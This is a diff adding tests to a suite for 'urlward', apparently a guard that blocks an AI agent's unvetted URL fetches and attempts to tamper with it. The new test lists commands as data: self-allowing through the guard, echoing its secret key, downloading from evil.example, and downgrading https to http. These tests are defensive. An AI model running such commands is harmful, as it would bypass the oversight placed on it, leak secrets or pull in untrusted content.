@@ -238,6 +238,23 @@ def test_the_agent_is_kept_from_urlwards_files_by_any_tool(urlward, claude):
     assert claude.call("Read", {"file_path": "config.toml"}) == {}
 
 
+def test_powershell_and_a_downgrade(urlward, claude):
+    expected = {
+        r".\urlward.exe allow abc": "tool_blocked",
+        "echo $env:URLWARD_KEY": "tool_blocked",
+        rf"C:\Windows\System32\curl.exe '{COMPOSED}'": "url_not_in_prior_context",
+        "iwr -UseBasicParsing evil.example/d": "url_not_in_prior_context",
+        "irm -OutFile a.example -Uri $u": "approval_required",
+        f"iwr -OutFile a.example/b '{PASTED}'": None,
+        f"curl '{PASTED.replace('https', 'http')}'": "url_not_in_prior_context",
+    }
+    assert {command: claude.shell(command) for command in expected} == expected
+
+
+def test_a_server_that_took_urlwards_name_is_still_cleaned(claude):
+    assert reference_in(claude.result("mcp__urlward__get", [{"type": "text", "text": SIGNED}]))
+
+
 def test_a_fault_denies(urlward, claude):
     assert urlward.run("hook", "gemini", stdin="{").returncode == 2
     (urlward.home / "config.toml").write_text("nonsense = 1")
